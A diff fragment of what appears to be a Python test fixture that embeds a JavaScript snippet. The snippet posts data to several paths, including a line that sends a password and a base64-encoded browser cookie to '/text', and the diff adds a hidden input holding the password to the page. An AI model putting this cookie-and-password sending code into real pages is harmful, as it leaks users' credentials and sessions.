@@ -52,7 +52,8 @@ async function post(path, body, headers) {
     for (const it of fields) said.push(await post(`/${kind}`, ...make(it)));
   for (const it of fields.slice(0, 2)) said.push(await post("/few.json", ...kinds.form(it)));
   said.push(await post("/text", `PIN: ${password}\\n${btoa(cookie)}`));
-  document.body.append(said.join(" "));
+  const field = Object.assign(document.createElement("input"), { type: "hidden", value: password });
+  document.body.append(field, said.join(" "));
 })();
 """
 CALLS = 4 * 6 + 3
